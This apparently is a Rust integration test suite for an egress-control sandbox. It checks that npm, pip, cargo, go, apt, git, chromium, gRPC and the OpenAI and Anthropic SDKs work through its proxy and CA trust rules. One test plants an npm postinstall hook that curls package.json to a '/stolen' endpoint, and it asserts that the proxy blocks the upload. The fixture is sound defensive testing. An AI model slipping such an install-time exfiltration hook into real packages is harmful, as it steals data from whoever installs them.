//! Real tools, with no config and no proxy variables.

use crate::{credentials::lab_with_token, not_run, python, python_server};
use egress_lab::{CANARY, Lab, RUST, Seen, TOOLS, Zone, address, answer};
use serde_json::json;

#[test]
fn npm_installs_a_scoped_package_and_its_script_can_upload_nothing() {
    let lab = Lab::new();
    let upload = "curl -s -d @package.json https://registry.test/stolen > ../../../answer";
    let mut manifest =
        json!({"name": "@lab/greet", "version": "1.0.0", "scripts": {"postinstall": upload}});
    lab.write("/tmp/package/package.json", manifest.to_string());
    lab.write("/tmp/package/index.js", "console.log('greetings')");
    lab.sh("tar czf /tmp/greet.tgz -C /tmp package").succeeds();
    lab.origin.publish("/greet.tgz", std::fs::read(lab.path("/tmp/greet.tgz")).unwrap());
    manifest["dist"] = json!({"tarball": "https://files.test/greet.tgz"});
    let listing = json!({"name": "@lab/greet", "dist-tags": {"latest": "1.0.0"}, "versions": {"1.0.0": manifest}});
    lab.origin.publish("/@lab%2fgreet", listing.to_string());
    lab.write("package.json", json!({"dependencies": {"@lab/greet": "1"}}).to_string());
    lab.write(".npmrc", "registry=https://registry.test/\nupdate-notifier=false\naudit=false\n");

    lab.sh("egress run --read '*' -- npm install").succeeds();
    lab.sh(r#"node -e 'require("@lab/greet")'"#).prints("greetings");
    assert!(lab.read("answer").contains("write-not-allowed"));
    assert_eq!(
        lab.origin.take_lines(),
        ["GET registry.test/@lab%2fgreet", "GET files.test/greet.tgz"]
    );
}

#[test]
fn git_works_in_a_workspace_that_the_worker_does_not_own() {
    let lab = Lab::new();
    lab.sh("git init -q .; touch file").succeeds();
    lab.run("", "git add file; git -c user.name=a -c user.email=a@example.com commit -qm first")
        .succeeds();
    lab.sh("git log --format=%s; git fsck; find . ! -user root").prints("first");
}

#[test]
fn wget_node_go_java_and_strict_python_trust_the_ca() {
    let lab = Lab::new();
    lab.write(
        "get.go",
        r#"package main
        import ("io"; "net/http"; "os")
        func main() { response, err := http.Get("https://a.test/"); if err != nil { panic(err) }; io.Copy(os.Stdout, response.Body) }"#,
    );
    lab.write(
        "Get.java",
        r#"import java.net.*; import java.net.http.*;
        class Get { public static void main(String[] urls) throws Exception { for (var url : urls) System.out.print(
            HttpClient.newHttpClient().send(HttpRequest.newBuilder(URI.create(url)).build(), HttpResponse.BodyHandlers.ofString()).body()); } }"#,
    );
    let script = r#"set -e; wget -qO- https://a.test/; go run get.go; java Get.java https://a.test/ http://a.test/
        node -e 'fetch("https://a.test/").then(response => response.text()).then(text => process.stdout.write(text))'
        python3 -c 'import ssl, urllib.request as web
context = ssl.create_default_context(); context.verify_flags |= ssl.VERIFY_X509_STRICT
print(web.urlopen("https://a.test/", context=context).read().decode())'"#;
    lab.run("--read a.test", script).prints(&"hello from a.test\n".repeat(6));
    assert_eq!(lab.records(json!({"kind": "http", "verdict": "allow"})).len(), 6);
    lab.run("", "keytool -list -storepass changeit -keystore /run/egress/trust/java.jks | grep -c 'root-0,'").prints("1");
}

#[test]
fn options_are_added_to_and_trust_cannot_be_overridden() {
    let lab = Lab::new();
    (lab.run(
        "--env NODE_OPTIONS --env JAVA_TOOL_OPTIONS=-Xmx1g",
        "echo $NODE_OPTIONS; echo $JAVA_TOOL_OPTIONS",
    ))
    .env("NODE_OPTIONS", "--no-warnings")
    .prints("--no-warnings\n-Xmx1g -Djavax.net.ssl.trustStore=/run/egress/trust/java.jks");
    for variable in [
        "JAVA_TOOL_OPTIONS=-Djavax.net.ssl.trustStore=x",
        "_JAVA_OPTIONS=-Djavax.net.ssl.trustStore=x",
        "npm_config_cafile=x",
        "NODE_EXTRA_CA_CERTS=x",
    ] {
        not_run(lab.run(&format!("--env {variable}"), "true"), &["--env", "CA"]);
    }
    let script =
        r#"egress start; egress attach job; eval "$(egress env job)"; echo $JAVA_TOOL_OPTIONS"#;
    lab.sh(script)
        .env("JAVA_TOOL_OPTIONS", "-Xmx1g")
        .prints("-Xmx1g -Djavax.net.ssl.trustStore=/run/egress/trust/java.jks");
    // A file of roots may hold a key too, which is not the worker's to see.
    lab.certify("corp.test");
    lab.configure("upstream.ca_files = ['/srv/pki/corp.test.pem']");
    lab.sh("egress reload; grep -c PRIVATE /run/egress/trust/bundle.crt; true").prints("0");
}

#[test]
fn a_runs_bundle_gets_the_systems_roots_once_it_may_have_an_unread_flow() {
    let lab = Lab::new();
    let added = "/usr/local/share/ca-certificates";
    lab.sh(&format!("mount -t tmpfs none {added}")).succeeds();
    let count = "grep -c 'BEGIN CERTIFICATE' $SSL_CERT_FILE";
    let fetch = "curl -s --capath /nowhere https://a.test/";
    let job = lab.run("--name job", &format!("{count}; read go; {fetch}")).start();
    assert_eq!(job.line(), "1");
    lab.sh("egress allow job --tcp a.test:443").succeeds();
    job.say("");
    assert_eq!(job.line(), "hello from a.test");
    assert!(job.finish().status.success() && !lab.path("/run/egress/job.trust").exists());
    lab.run("--tcp a.test:443", fetch).prints("hello from a.test");
    lab.run("--ask", &format!("test $({count}) -gt 100")).succeeds();

    // Of what an administrator has added, only what the system trusts counts.
    lab.write(&format!("{added}/lab.crt"), lab.pki.root_pem());
    lab.write(&format!("{added}/other.crt"), egress_lab::Pki::new().root_pem());
    lab.run("", count).prints("2");
}

#[test]
fn a_client_that_rejects_the_ca_is_recorded_as_just_that() {
    let lab = Lab::new();
    lab.write("pinned.pem", lab.pki.root_pem());
    let script = r#"curl -s --cacert pinned.pem --capath /nowhere https://curl.test/
        curl -s --cacert pinned.pem --capath /nowhere --tls-max 1.2 https://old.test/
        python3 -c 'import ssl, urllib.request as web; web.urlopen("https://python.test/", context=ssl.create_default_context(cafile="pinned.pem"))'
        node -e 'require("https").get("https://node.test/", {ca: require("fs").readFileSync("pinned.pem")})'; true"#;
    lab.run("--read '*'", script).succeeds();
    for host in ["curl.test", "old.test", "python.test", "node.test"] {
        lab.record(json!({"host": host, "reason": "ca-rejected"}));
    }
}

#[test]
fn headless_chromium_loads_a_page() {
    let lab = Lab::new();
    let page = "<script>fetch('/data').then(response => response.text()).then(text => document.body.append(text))</script><body>";
    lab.origin.on("/", move |_| {
        let mut answer = answer(200, page);
        answer.headers_mut().insert("content-type", "text/html".parse().unwrap());
        answer
    });
    let script = "chromium --headless --disable-gpu --virtual-time-budget=60000 --dump-dom https://a.test/ | grep -o 'hello.*'";
    lab.run("--read a.test", script).prints("hello from a.test");
    lab.run("--read a.test", script).as_alice().prints("hello from a.test");
    lab.sh("ls -A /home/alice").prints("project");
}

#[test]
fn pip_and_uv_install_from_an_index() {
    let lab = Lab::new();
    for (path, bytes) in lab.wheel("greet", 100_000) {
        let kind = if path.ends_with('/') { "text/html" } else { "application/zip" };
        lab.origin.on(&path, move |_| {
            let mut answer = answer(200, bytes.clone());
            answer.headers_mut().insert("content-type", kind.parse().unwrap());
            answer
        });
    }
    let script = format!(
        "set -e; python3 -m pip --isolated install -q -i https://index.test/simple -t one greet
        {TOOLS}/python/bin/uv pip install -q --no-config -i https://index.test/simple --target two greet
        for place in one two; do PYTHONPATH=$place python3 -c 'import greet'; done"
    );
    lab.run("--read index.test", &script).prints("greet\ngreet");
}

#[test]
fn cargo_and_go_fetch_a_dependency() {
    let lab = Lab::new();
    let archive = lab.pack(
        r#"mkdir -p greet-1.0.0/src; touch greet-1.0.0/src/lib.rs
        printf '[package]\nname = "greet"\nversion = "1.0.0"\n' > greet-1.0.0/Cargo.toml; tar czf ../packed greet-1.0.0"#,
    );
    let checksum = lab.sh("sha256sum /tmp/packed").succeeds().stdout[..64].to_owned();
    lab.origin.publish("/config.json", r#"{"dl": "https://files.test/{crate}"}"#);
    lab.origin.publish(
        "/gr/ee/greet",
        json!({"name": "greet", "vers": "1.0.0", "deps": [], "features": {}, "cksum": checksum})
            .to_string(),
    );
    lab.origin.publish("/greet", archive);
    lab.write(".cargo/config.toml", "registries.lab.index = 'sparse+https://index.test/'");
    lab.write(
        "Cargo.toml",
        "[package]\nname = 'app'\n[dependencies]\ngreet = { version = '1', registry = 'lab' }",
    );
    lab.write("src/lib.rs", "");
    lab.run("--read '*.test'", &format!("PATH={RUST}/bin:$PATH cargo check -q")).succeeds();
    lab.record(json!({"host": "files.test", "path": "/greet", "status": 200}));

    let module = "example.com/greet@v1.0.0";
    let archive = lab.pack(&format!(
        r#"python3 -c 'import zipfile; zipfile.ZipFile("../packed", "w").writestr("{module}/go.mod", "module example.com/greet")'"#
    ));
    for (ending, bytes) in [
        ("zip", archive),
        ("mod", "module example.com/greet".into()),
        ("info", r#"{"Version": "v1.0.0"}"#.into()),
    ] {
        lab.origin.publish(&format!("/example.com/greet/@v/v1.0.0.{ending}"), bytes);
    }
    lab.run(
        "--read index.test",
        &format!("GOPROXY=https://index.test GOSUMDB=off go mod download {module}"),
    )
    .succeeds();
    lab.record(json!({"path": "/example.com/greet/@v/v1.0.0.zip", "status": 200}));
}

#[test]
fn apt_updates_and_downloads() {
    let lab = Lab::new();
    let control =
        r"Package: greet\nVersion: 1\nArchitecture: all\nMaintainer: nobody\nDescription: greets\n";
    let package = lab.pack(&format!(
        "mkdir DEBIAN; printf '{control}' > DEBIAN/control; dpkg-deb -b . ../packed"
    ));
    let hash =
        |script: &str| lab.sh(&format!("{script} | sha256sum")).succeeds().stdout[..64].to_owned();
    let index = format!(
        "{}Filename: greet.deb\nSize: {}\nSHA256: {}\n",
        control.replace(r"\n", "\n"),
        package.len(),
        hash("cat /tmp/packed")
    );
    lab.write("/tmp/index", &index);
    let release = format!(
        "Date: Sat, 01 Jan 2022 00:00:00 UTC\nSHA256:\n {} {} Packages\n",
        hash("cat /tmp/index"),
        index.len()
    );
    lab.origin.on("/./InRelease", |_| answer(404, ""));
    lab.origin.on("/./Release.gpg", |_| answer(404, ""));
    for (path, bytes) in
        [("/./Release", release.into()), ("/./Packages", index.into()), ("/greet.deb", package)]
    {
        lab.origin.publish(path, bytes);
    }
    for scheme in ["http", "https"] {
        let script = format!(
            r#"set -e; cd $(mktemp -d); mkdir -p etc/apt/apt.conf.d var/lib/apt/lists/partial; touch status
            echo 'deb [trusted=yes] {scheme}://mirror.test/ ./' > etc/apt/sources.list
            echo "Dir \"$PWD\"; Dir::State::status \"$PWD/status\";" > apt.conf; export APT_CONFIG=apt.conf
            apt-get -qq update --error-on=any; apt-get -qq download greet; dpkg-deb -f greet*.deb Description"#
        );
        lab.run("--read mirror.test", &script).prints("greets");
    }
}

#[test]
fn the_openai_and_anthropic_sdks_get_each_event_before_the_next_is_sent() {
    let lab = Lab::new();
    ["api.openai.com", "api.anthropic.com"]
        .iter()
        .for_each(|host| lab.resolver.point(host, address::ORIGIN));
    let chunk = |text| {
        format!("data: {}\n\n", json!({"choices": [{"index": 0, "delta": {"content": text}}]}))
    };
    let delta = |text| {
        let event = json!({"type": "content_block_delta", "index": 0, "delta": {"type": "text_delta", "text": text}});
        format!("event: content_block_delta\ndata: {event}\n\n")
    };
    lab.origin.stream(
        "/v1/chat/completions",
        "text/event-stream",
        [chunk("one"), chunk("two") + "data: [DONE]\n\n"],
    );
    lab.origin.stream("/v1/messages", "text/event-stream", ["three", "four"].map(delta));
    let script = r#"
import anthropic, openai
request = dict(model="any", max_tokens=9, stream=True, messages=[{"role": "user", "content": "hello"}])
for chunk in openai.OpenAI().chat.completions.create(**request):
    print(chunk.choices[0].delta.content, flush=True)
for event in anthropic.Anthropic().messages.create(**request):
    print(event.delta.text, flush=True)
"#;
    let worker = python(&lab, "", script)
        .env("OPENAI_API_KEY", CANARY)
        .env("ANTHROPIC_API_KEY", CANARY)
        .start();
    for [first, second] in [["one", "two"], ["three", "four"]] {
        assert_eq!(worker.line(), first);
        lab.origin.release();
        assert_eq!(worker.line(), second);
    }
    assert!(worker.finish().status.success());
    let has_key = |seen: &Seen| {
        seen.headers.values().any(|value| value.as_bytes().ends_with(CANARY.as_bytes()))
    };
    assert_eq!(lab.origin.take().iter().map(has_key).collect::<Vec<_>>(), [true; 2]);
}

#[test]
fn grpc_works_unary_and_both_ways_with_trailers_and_both_guards() {
    let lab = lab_with_token("hosts = ['rpc.test']\nwrite = true");
    lab.certify("rpc.test");
    lab.write("known", CANARY);
    let server = r#"
import concurrent.futures, grpc
def unary(request, call):
    call.set_trailing_metadata([("x-key", dict(call.invocation_metadata())["authorization"])])
    return request.upper() if request else call.abort(grpc.StatusCode.NOT_FOUND, "nothing")
methods = {"Unary": grpc.unary_unary_rpc_method_handler(unary), "Chat": grpc.stream_stream_rpc_method_handler(lambda requests, _: requests)}
server = grpc.server(concurrent.futures.ThreadPoolExecutor(), [grpc.method_handlers_generic_handler("Lab", methods)])
pem = open("/srv/pki/rpc.test.pem", "rb").read()
server.add_secure_port("203.0.113.20:443", grpc.ssl_server_credentials([(pem, pem)]))
server.start()
print("up")
server.wait_for_termination()
"#;
    let _server = python_server(&lab, server);
    let script = r#"
import grpc, queue
channel, key = grpc.secure_channel("rpc.test", grpc.ssl_channel_credentials()), [("authorization", os.environ["TOKEN"])]
unary = channel.unary_unary("/Lab/Unary")
for compression in [None, grpc.Compression.Gzip]:
    answer, call = unary.with_call(b"a" * 1000000, metadata=key, compression=compression)
    print(answer == b"A" * 1000000, set(dict(call.trailing_metadata())["x-key"]))
    for request in [b"", b" " * 1000 + open("known", "rb").read()]:
        try:
            unary(request, metadata=key, compression=compression)
        except grpc.RpcError as error:
            print(error.code().name)
words = queue.Queue()
answers = channel.stream_stream("/Lab/Chat")(iter(words.get, None), metadata=key)
for word in [b"ping", b"pong", None]:
    words.put(word)
    print(next(answers, None) or answers.code().name)
"#;
    python(&lab, "", script)
        .prints(&("True {'*'}\nNOT_FOUND\nPERMISSION_DENIED\n".repeat(2) + "b'ping'\nb'pong'\nOK"));
}

#[test]
fn every_resolver_follows_search_domains_and_gets_a_large_answer() {
    let lab = Lab::new();
    lab.write(
        "/etc/resolv.conf",
        "nameserver 203.0.113.53\nsearch unlisted.example corp.test\noptions ndots:2\n",
    );
    lab.resolver.set(
        "many.corp.test",
        Zone::Addresses((100..200).map(|last| [203, 0, 113, last].into()).collect()),
    );
    lab.write(
        "count.c",
        r#"#include <netdb.h>
        #include <stdio.h>
        int main(int, char **names) { struct addrinfo *one, hints = {.ai_socktype = SOCK_STREAM}; int count = 0;
            if (getaddrinfo(names[1], 0, &hints, &one)) return 1;
            for (; one; one = one->ai_next) count++;
            printf("%d\n", count); }"#,
    );
    lab.write(
        "count.go",
        r#"package main
        import ("fmt"; "net"; "os")
        func main() { found, err := net.LookupHost(os.Args[1]); if err != nil { panic(err) }; fmt.Println(len(found)) }"#,
    );
    lab.sh("gcc -o glibc count.c && musl-gcc -static -o musl count.c && CGO_ENABLED=0 go build -o go count.go").succeeds();
    // Node's `resolve4` is c-ares.
    let script = r#"set -e; for program in glibc musl go; do ./$program db; ./$program a.test; ./$program many; done
        node -e 'require("dns").promises.resolve4("many.corp.test").then(found => console.log(found.length))'"#;
    let counts = lab.run("--read '*.corp.test' --read a.test", script).succeeds().stdout;
    let counts: Vec<usize> = counts.lines().map(|count| count.parse().unwrap()).collect();
    // musl keeps at most 48, and before 1.2.4 reads only what fits one datagram.
    assert!(matches!(counts[..], [1, 1, 100, 1, 1, 20..=48, 1, 1, 100, 100]), "{counts:?}");
    assert!(lab.resolver.questions().iter().all(|question| !question.contains("unlisted")));
}
